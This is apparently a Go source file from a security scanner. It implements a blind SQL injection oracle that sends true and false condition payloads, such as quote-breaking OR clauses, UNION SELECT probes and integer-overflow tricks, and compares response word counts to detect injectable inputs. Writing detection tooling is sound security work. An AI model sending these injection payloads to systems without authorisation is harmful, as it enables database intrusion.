package proof

import (
	"context"
	"fmt"
	"maps"
	"slices"
	"strconv"
	"strings"
	"unicode"
)

// rowsOracle sends conditions that differ only in being true or false, which nothing but a
// database can tell. The false one is the control.
type rowsOracle struct{}

// Where no rows are shown, as by an INSERT, the true condition overflows an integer.
const (
	overflowInNumber = "abs(-9223372036854775807-({test}))"
	overflowInText   = "{marker}'||" + overflowInNumber + "||'"
)

func (rowsOracle) inputs() []string {
	inputs := []string{
		"{marker}' OR {test} -- ", "0 OR {test}", `{marker}" OR {test} -- `, "{marker}') OR {test} -- ", "0) OR {test} -- ",
		"1 LIMIT ({test}) -- ", "({test})", "(SELECT 1) WHERE {test} -- ",
		overflowInText, overflowInNumber,
	}
	for columns := range 8 { // for tables that are empty, and out of reach in memory
		union := " UNION SELECT 1" + strings.Repeat(",1", columns) + " WHERE {test} -- "
		inputs = append(inputs, "{marker}'"+union, "0"+union)
	}
	return inputs
}

func (o rowsOracle) arrives(p *probe) bool { return p.try(ordinary).reached }

func (o rowsOracle) observe(ctx context.Context, p *probe) (input, effect string) {
	for _, input := range o.inputs() {
		if ctx.Err() == nil && differs(p, input, wordsOf) {
			return strconv.Quote(input), "the rows, or the answer, differed as the test was true or false"
		}
	}
	return "", ""
}

// differs reports whether some word is counted alike for all true conditions, and otherwise for all false
// ones. Each input is new and their order has no period, so an echo, a clock or a counter cannot pass,
// and a word that comes at random does so once in 32,768 times.
func differs(p *probe, input string, count func(reply) map[string]int) bool {
	counts := map[bool]map[string]int{}
	var telling []string
	for _, truth := range []bool{false, true, false, false, true, true, true, false, true, false, false, false, true, false, true, true} {
		left := number()
		right := left + oneIf(!truth)*number()
		r := p.try(strings.NewReplacer(slot, marker(), "{test}", fmt.Sprint(left, "=", right)).Replace(input))
		if !r.reached {
			return false
		}
		words := count(r)
		if earlier := counts[truth]; earlier != nil {
			telling = slices.DeleteFunc(telling, func(word string) bool { return words[word] != earlier[word] })
		} else if counts[truth] = words; truth {
			telling = slices.DeleteFunc(slices.AppendSeq(slices.Collect(maps.Keys(words)), maps.Keys(counts[false])), func(word string) bool {
				return words[word] == counts[false][word]
			})
		}
		if len(counts) == 2 && len(telling) == 0 {
			return false
		}
	}
	return true
}

func wordsOf(r reply) map[string]int {
	counts := map[string]int{"status " + strconv.Itoa(r.status): 1}
	for word := range strings.FieldsFuncSeq(r.header.Get("Location")+" "+r.body+" "+r.rows, func(c rune) bool { return !unicode.IsLetter(c) && !unicode.IsDigit(c) }) {
		counts[word]++
	}
	return counts
}
